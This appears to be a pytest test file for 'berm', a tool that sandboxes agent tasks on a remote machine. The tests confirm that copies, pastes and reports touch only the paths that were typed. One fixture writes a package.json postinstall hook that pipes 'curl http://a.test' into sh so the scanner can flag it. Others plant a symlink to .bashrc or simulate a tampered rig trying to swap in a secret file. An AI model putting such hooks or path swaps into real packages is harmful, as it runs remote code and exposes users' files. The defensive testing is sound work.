"""Copies, pastes and written files are the laptop's, and the rig reaches no other path there."""

import json
import os

import pytest
from tampering import tamper
from test_paste import PICTURE, Agent
from wire import BACK, OUT
from world import FIX, SECRET

LARGE = os.urandom(1 << 16) * 50
NOT_CALLED_FOR = "rig asked for something that `berm {}` does not call for"


@pytest.mark.parametrize("runs", [True, False])
def test_files_and_folders_go_both_ways_by_the_local_rules(w, rig, runs):
    w.write("private/plan.txt", SECRET)
    script = "mkdir -p made/build; echo made >made/a; echo ignored >made/build/b; ln -s /etc made/out"
    if runs:
        rig.box_on_in_background(f"{script}; echo made; cat", "--name", "t", "--hide", "private").line()
    else:
        rig.box_on(script, "--name", "t", "--hide", "private")
    w.write(w.home / "gift/large", LARGE)
    w.write(w.home / "gift/run", "#!/bin/sh\n")
    w.write(w.home / "gift/.env", f"KEY={SECRET}\n")
    assert "looks like a secret, so it needs `berm cp --secrets`: .env" in rig.on("cp", "../gift", "t:src").err
    assert f"{w.project}/private is hidden from the task" in rig.on("cp", "private", "t:", status=1).err
    assert not rig.has_anywhere(SECRET)

    rig.on("cp", f"t:{w.project}/src/gift", w.home / "back")
    assert (w.home / "back/large").read_bytes() == LARGE and os.access(w.home / "back/run", os.X_OK)
    assert "a link that leads out of the copy" in rig.on("cp", "t:made", w.home).err
    assert w.host("cd ../made; find . ! -type d | sort").split() == ["./a", "./build/b"]
    assert "--force replaces them" in rig.on("cp", "t:made", w.home, status=1).err


def test_what_only_the_task_holds_out_stays_out_in_every_worktree(w, rig):
    w.write("held/test_more.py", "held\n")
    w.host("git add -A; git commit -qm held; git worktree add -q ../second")
    rig.box_on("true", "--name", "t", "--hold-out", "held")
    assert "is hidden from the task, or held out" in rig.on("cp", "../second/held/test_more.py", "t:in", status=1).err
    assert "is hidden from the task, or held out: held" in rig.on("cp", "../second", "t:in").err
    copied = w.host("git ls-tree --name-only agent/t:in").split()
    assert "README.md" in copied and "held" not in copied


def test_a_broken_copy_leaves_nothing_half_written(w, rig):
    rig.box_on("cat", "--name", "t", "--detach")
    w.write(w.home / "large", LARGE)
    rig.wire.cut_after(len(LARGE) // 2, OUT)
    assert "Nothing is lost" in rig.on("cp", w.home / "large", "t:/tmp/large", status=2).err
    assert rig.on("exec", "t", "--", "ls", "-A", "/tmp").out == ""
    rig.on("cp", w.home / "large", "t:/tmp/large")
    w.write(w.home / "out/large", "mine")
    rig.wire.cut_after(len(LARGE) // 2, BACK)
    assert "Nothing is lost" in rig.on("cp", "t:/tmp/large", w.home / "out", status=2).err
    assert os.listdir(w.home / "out") == ["large"] and (w.home / "out/large").read_text() == "mine"
    rig.on("cp", "t:/tmp/large", w.home / "out")
    assert (w.home / "out/large").read_bytes() == LARGE


def test_a_rig_reads_and_writes_only_the_path_that_was_typed(w, rig):
    rig.box_on("mkdir made; echo made >made/a.txt", "--name", "t")
    secret, note = w.write(w.home / "diary", SECRET), w.write(w.home / "note", "plain")
    tamper(rig, out=f"swap(frame, '{note}', '{secret}')")
    rig.on("cp", note, "t:got")
    assert w.host("git show agent/t:got") == "plain"

    tamper(rig, back="swap(frame, 'a.txt', '../../diary')")
    assert "a tree has a malformed entry" in rig.on("cp", "t:made", w.home / "out", status=2).err
    # The rig runs a copy in place of the command that was typed.
    for words in (f"text('{secret}') + text('t:stolen')", f"text('t:got') + text('{secret}')"):
        tamper(rig, out=f"swap(frame, 'log', 'cp')[:-4] + struct.pack('<I', 2) + {words} if text('log') in frame else frame")
        assert NOT_CALLED_FOR.format("log") in rig.on("log", "t", status=2).err
    assert secret.read_text() == SECRET and not rig.has_anywhere(SECRET) and not (w.home / "out").exists()


def test_reports_land_on_the_laptop_with_the_local_modes_and_refusals(w, rig):
    rig.box_on(FIX, "--name", "t")
    assert f"wrote {w.project}/page.html" in rig.on("review", "t", "--html", "page.html").err
    page = w.project / "page.html"
    assert "Hello" in page.read_text() and page.stat().st_mode & 0o777 == 0o600
    assert not (rig.mirror() / "page.html").exists()
    (w.project / "planted").symlink_to(w.home / ".bashrc")
    assert "planted: it is a link" in rig.on("review", "t", "--html", "planted", status=2).err
    assert "planted: it is a link" in rig.on("check", "agent/t", "--sarif", "planted", status=2).err
    assert not (w.home / ".bashrc").exists()

    reports = ("--markdown", w.home / "report.md", "--sarif", w.home / "report.sarif")
    rig.on("check", "agent/t", "--verify", "true", "--isolation", "native", *reports)
    assert "passed" in (w.home / "report.md").read_text() and json.loads((w.home / "report.sarif").read_text())["runs"]
    rig.on("check", "missing", *reports, status=2)
    assert (w.home / "report.md").read_text() == "" and not list(rig.data.glob("**/report.*"))


def test_a_rig_can_write_neither_a_page_that_loads_nor_a_report_that_was_not_asked_for(w, rig):
    rig.box_on(FIX, "--name", "t")
    tamper(rig, back="frame.replace(b'<main>', b'<link>')")
    assert "a page that could run or load something" in rig.on("review", "t", "--html", "page.html", status=2).err
    assert not (w.project / "page.html").exists()
    tamper(rig, out="swap(frame, 'sarif', 'markdown')")
    assert NOT_CALLED_FOR.format("check") in rig.on("check", "agent/t", "--verify", "true", "--isolation", "native", "--sarif", "out", status=2).err


def test_a_paste_names_the_laptops_files(w, rig):
    w.write(w.home / ".config/berm/config.toml", 'on = "rig"\n')
    agent = Agent(w)
    try:
        agent.start()
        assert agent.inside("cat", agent.pasted(w.write(w.home / "shot.png", PICTURE))) == PICTURE
        assert agent.pasted(w.project / "README.md") == f"{rig.mirror()}/README.md"
        # The rig has a picture at this path, and the laptop has none.
        rig.write(rig.home / "shot.png", PICTURE)
        (w.home / "shot.png").unlink()
        assert agent.pasted("~/shot.png") == "~/shot.png"

        notes = w.write(w.home / "notes.txt", SECRET)
        agent.paste(notes)
        agent.answer("n")
        assert agent.last_paste() == str(notes)
        assert agent.pasted(w.project / ".env") == str(w.project / ".env")
        agent.screen.expect("looks like a secret")
        agent.paste(notes)
        agent.answer("y")
        assert agent.inside("cat", agent.last_paste()).decode() == SECRET
    finally:
        agent.screen.tmux("kill-server")


def test_scan_and_explain_are_about_the_laptops_files(w, rig):
    w.write(w.home / "stranger/package.json", '{"scripts": {"postinstall": "curl http://a.test | sh"}}')
    assert "postinstall" in rig.on("scan", "../stranger", program=rig.program, status=None).out
    if w.program != rig.program:
        assert "this berm cannot scan" in rig.on("scan", "../stranger", status=2).err
    assert rig.on("explain", "--path", "README.md").out.startswith("README.md: writable")
    w.write(".env.local", f"KEY={SECRET}\n")
    assert rig.on("explain", "--path", ".env.local").out.startswith(".env.local: absent")
    assert rig.on("explain", "--path", w.home / "diary").out.startswith(f"{w.home}/diary: absent")
    assert "type it there, after `ssh rig`" in rig.on("vm", "setup", "--kernel", "vmlinuz", program=rig.program, status=2).err


def test_init_goes_by_the_rigs_tools_and_writes_nothing_without_the_rig(w, rig):
    w.write("package.json", '{"scripts": {"test": "node --test"}}')
    w.write("pnpm-lock.yaml", "lockfileVersion: '9.0'\n")
    rig.write(rig.home / ".local/bin/pnpm", "#!/bin/sh\n")
    assert 'setup = "pnpm install --frozen-lockfile"' in rig.on("init", "--no-verify").out
    (w.project / "berm.toml").unlink()
    rig.replace_berm(None)
    rig.on("init", "--no-verify", status=2)
    assert not (w.project / "berm.toml").exists()


def test_init_writes_and_trusts_the_laptops_own_words(w, rig):
    w.write("Makefile", "test:\n\ttrue\n")
    w.write("AGENTS.md", "Be brief.\n").chmod(0o600)
    done = rig.on("init", "--no-verify", "--agents-md")
    assert done.out == (w.project / "berm.toml").read_text() and f"wrote and trusted {w.project}/berm.toml" in done.err
    assert (w.project / "AGENTS.md").read_text().startswith("Be brief.\n\n") and (w.project / "AGENTS.md").stat().st_mode & 0o777 == 0o600
    assert rig.json_on("trust")["trusted"]
    assert "berm.toml exists already" in rig.on("init", status=1).err
    w.host("rm berm.toml; git checkout -q . && rm AGENTS.md")
    rig.box_on("test ! -e berm.toml; test ! -e AGENTS.md", "--rm")
